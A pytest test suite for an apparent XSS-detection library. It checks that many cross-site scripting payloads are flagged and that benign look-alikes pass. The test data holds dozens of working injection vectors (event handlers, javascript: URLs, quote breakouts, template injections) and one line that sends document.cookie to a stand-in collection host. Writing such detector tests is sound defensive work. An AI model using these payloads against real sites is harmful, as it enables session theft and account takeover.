import pytest
from hypothesis import given
from hypothesis import strategies as st
from support import CASES

from xssguard import Action, Context, Request
from xssguard.detect.gate import is_inert


@pytest.mark.parametrize("case", CASES, ids=lambda case: case.id)
def test_regression_case(guard, case):
    verdict = guard.inspect(Request.parse(case.raw))
    assert (verdict.is_attack, verdict.gaps) == (case.is_attack, ())


CONCLUSIVE = [
    ("<script>save()</script>", Context.HTML),
    ("<script src=//cdn.example/a></script>", Context.HTML),
    ("<body onload=save()>", Context.HTML),
    ("<template><img src onerror=save()></template>", Context.HTML),
    ("<td onclick=save()>", Context.HTML),
    ('<img alt="<b><b><b><b>" src onerror=save()>', Context.HTML),
    ('<noscript><p title="</noscript><img src onerror=save()>">', Context.HTML),
    ("<xmp><p a=\"</xmp><img b='<b>' c='<b>' d=\"/>\" src onerror=save()>", Context.HTML),
    ("`-save.call`0`\ufeff-`", Context.TEMPLATE_LITERAL),
    ("<svg><script>sa<!---->ve<g>x</g>&#40;)</script>", Context.HTML),
    ('<iframe srcdoc="&lt;img src onerror=save()&gt;">', Context.HTML),
    ('<a href="jav&#x09;ascript&colon;save()">x</a>', Context.HTML),
    ("<a href=javascript&#58;new&#32;Image>x</a>", Context.HTML),
    ('<meta http-equiv=refresh content="0;url=javascript:save()">', Context.HTML),
    ("<svg><set attributeName=href values=a;javascript:save()>", Context.HTML),
    ("<p onclick=\"'a'instanceof{[b]:c}\">", Context.HTML),
    (f"<img {' '.join(f'a{n}=1' for n in range(500))} onerror=save()>", Context.HTML),
    (f'<img src onerror="/*{"a " * 20_000}*/save()">', Context.HTML),
    ("<img src onerror=var&#32;a={va&bsol;u006cueOf:save}+1>", Context.HTML),
    ('"><img src onerror=save()>', Context.ATTRIBUTE),
    ('"><h1>probe</h1>', Context.ATTRIBUTE),
    ("' autofocus onfocus='name=1", Context.ATTRIBUTE),
    ("x autofocus onfocus=name=1", Context.BARE_ATTRIBUTE),
    ("</textarea><svg onload=save()>", Context.RAW_TEXT),
    ("--><svg onload=save()>", Context.COMMENT),
    ("'-save()-'", Context.SCRIPT_STRING),
    ('";name++;"', Context.SCRIPT_STRING),
    ('\\";save()//', Context.SCRIPT_STRING),
    ('"});save\u202f(1)//', Context.SCRIPT_STRING),
    ('",a:save(),b:"', Context.SCRIPT_STRING),
    ("`+save()+`", Context.TEMPLATE_LITERAL),
    ("${save()}", Context.TEMPLATE_LITERAL),
    ("a`;`${save()}`;`", Context.TEMPLATE_LITERAL),
    ("${(()=>{a={};if(`b`){save(`c`)}})()}", Context.TEMPLATE_LITERAL),
    ("${save({},(a)/1,{b:(c)/1})}", Context.TEMPLATE_LITERAL),
    ("s\\u0061ve ('\\'')", Context.SCRIPT),
    ("(0,\u2003alert)/**/(document.domain)", Context.SCRIPT),
    ("[1].map(confirm)", Context.SCRIPT),
    ("self['\\x73ave'](1)", Context.SCRIPT),
    ("{{constructor.constructor('probe()')()}}", Context.CLIENT_TEMPLATE),
    ("top['sa'+'ve'](1)", Context.SCRIPT),
    ("eval(atob('cHJvYmUoKQ=='))", Context.SCRIPT),
    ("fetch('//collect.example/?c='+document.cookie)", Context.SCRIPT),
    ("javascript:location=name", Context.URL),
    (f"javascript:(location=name)//{'a' * 300}", Context.URL),
    (" \x01JaVa\tScRiPt://x%0Asave()", Context.URL),
]


@pytest.mark.parametrize(("text", "context"), CONCLUSIVE, ids=lambda value: str(value)[:40])
def test_parsers_settle_plain_attacks_whatever_code_they_hold(guard, text, context):
    (finding,) = guard.check(text).findings
    assert (finding.conclusive, finding.context) == (True, context)
    assert guard.check(text, context).is_attack


@pytest.mark.parametrize(
    "text",
    [
        "alert(document.domain",
        "Hello {{alert(document.domain)}} again",
        '<div style="width:expression(probe(1))">',
        "</title><iframe src=//frames.example/>",
        "<script>alert(1</script>",
        "');save(1);",
    ],
)
def test_the_network_finds_what_parsers_cannot_settle(guard, text):
    (finding,) = guard.check(text).findings
    assert not finding.conclusive


@pytest.mark.parametrize(
    "text",
    [
        "<p>Write <code>&lt;script&gt;alert(1)&lt;/script&gt;</code> to test it.</p>",
        '<a href="javascript:void(0)">Menu</a>',
        "<button onClick={handleSave}>Save</button>",
        "JavaScript: Closures (2019)",
        "The <script> element loads code.",
        "const label = `${total.toFixed(2)} EUR`;",
        'echo "${PORT=8080}"',
        "Call `.len()` or `*next(item)` first.\n```\nrun()\n```",
        "preg_match('/order(s)/', $line)",
        "[![Build](https://ci.example/a.svg)](https://ci.example/a)",
        'metrics("*").rollup("count").last("2h") > 0',
        "<pre>&lt;img src=x onerror=alert(document.cookie)&gt;</pre><p>Never do this.</p>",
        '<img src="/a.gif" datasrc="/b.jpg" lowsrc="/c.jpg">',
        "for (var i = 0; i < n; i++) { total += this[i]; }",
        "with open(path, 'w') as file:\n    file.write('print(1)')",
        "token(`(${parts[kind.NAME]})`, true)",
        "join(parts, '(') + suffix",
        "model.eval()",
        r'{"html": "<p style=\"font: url(&quot;a&quot;) bold\"><b>Hello</b></p>"}',
        "showAlert(1); tree = parseExpression(); safe_eval('1')",
        '{"level": "alert", "onerror": "prompt"}',
        "answer = model.generate(prompt)",
        "setTimeout(this.tick, 100)",
        "N,N'-bis(salicylidene)",
        "if (!confirm('Delete this file?')) { return; }",
        "SELECT * FROM t WHERE name LIKE '%smith%' AND max(a) < 3",
    ],
)
def test_honest_look_alikes_pass(guard, text):
    assert guard.check(text).is_clean


def test_plain_and_rich_text_stop_at_the_gate():
    assert is_inert("It's 5 < 7 (really), and x = y.")
    assert is_inert('<p class="a"><a href="https://docs.example/?a=1">Docs</a></p>')


def test_a_finding_says_where_and_why(guard):
    request = Request("GET", "/?a=1&q=see%2520%253Csvg%2520onload%253Dsave()%253E%2520now")
    (finding,) = guard.inspect(request).findings
    assert (finding.field, finding.steps) == ("query:q", ("percent",))
    assert finding.reading[slice(*finding.span)] == "<svg onload=save()>"
    assert "handler" in finding.reason


def test_spans_count_characters(guard):
    (finding,) = guard.check("你好😀 <svg onload=save()>").findings
    assert finding.span == (4, 23)


def test_a_known_context_rules_out_the_others(guard):
    assert guard.check("'-save()-'", "html").is_clean
    assert guard.check("javascript:save()", "script-string").is_clean


def test_a_secret_needs_conclusive_evidence_and_shows_no_text(guard):
    assert guard.inspect(Request("GET", "/?password=alert(document.domain")).is_clean
    (finding,) = guard.inspect(Request("GET", "/?password=%3Csvg+onload%3Da()%3E")).findings
    assert finding.reading == ""


FILLERS = {
    "prose": "The committee met on Tuesday. ",
    "rich": '<p>A <a href="/b?c=1&amp;d=2">link</a></p>',
    "nested": "<div>",
}


@pytest.mark.parametrize("share", [0, 0.37, 1])
@pytest.mark.parametrize("filler", FILLERS)
@pytest.mark.parametrize("attack", ["<img src onerror=save()>", "<script>alert(1</script>"])
def test_an_attack_is_found_anywhere_in_a_megabyte(guard, attack, filler, share):
    count = 2**20 // len(FILLERS[filler])
    before = int(count * share)
    verdict = guard.check(FILLERS[filler] * before + attack + FILLERS[filler] * (count - before))
    assert (verdict.is_attack, verdict.gaps) == (True, ())


@pytest.mark.parametrize("filler", FILLERS)
def test_a_megabyte_of_honest_text_is_clean(guard, filler):
    assert guard.check(FILLERS[filler] * (2**20 // len(FILLERS[filler]))).is_clean


@pytest.mark.parametrize("position", [0, 31_337, 49_999])
def test_an_attack_is_found_among_50000_fields(guard, position):
    pairs = [f"f{n}=v{n}" for n in range(50_000)]
    pairs[position] = "x=%3Csvg+onload%3Dsave()%3E"
    headers = {"Content-Type": "application/x-www-form-urlencoded"}
    verdict = guard.inspect(Request("POST", "/", headers, "&".join(pairs)))
    assert ([finding.field for finding in verdict.findings], verdict.gaps) == (["form:x"], ())


def test_running_out_of_work_is_a_gap(tmp_path):
    from xssguard import Guard

    config = tmp_path / "xssguard.toml"
    config.write_text("version = 1\n[limits]\nwork = 20000\n")
    verdict = Guard(config).check("confirm (by phone) " * 2000)
    assert (verdict.action, verdict.is_attack) == (Action.BLOCK, False)
    assert [gap.setting for gap in verdict.gaps] == ["limits.work"]


PIECES = (
    *"<>\"'`/\\=(){}[];:%&# \n\0\ud800é",
    *(
        "<script",
        "</script>",
        "<a ",
        "onload=",
        "javascript:",
        "${",
        "{{",
        "}}",
        "alert",
        "/*",
        "*/",
    ),
    *("srcdoc=", "<!--", "&#x", "\\u", "top[", "+ADw-", "<meta http-equiv content=", "%ed%a0%80"),
)


@given(st.lists(st.sampled_from(PIECES), max_size=30).map("".join))
def test_any_text_is_inspected_in_full(guard, text):
    verdict = guard.check(text)
    assert not verdict.gaps
    assert 0 <= verdict.score <= 1
    for finding in verdict.findings:
        assert 0 <= finding.span[0] <= finding.span[1] <= len(finding.reading)


def test_a_password_named_by_its_neighbour_is_a_secret(guard):
    body = '[{"name":"pwd","value":"<svg onload=a()>"},{"name":"bio","value":"<svg onload=b()>"}]'
    findings = guard.inspect(Request("POST", "/", {}, body)).findings
    assert [finding.reading for finding in findings] == ["", "<svg onload=b()>"]
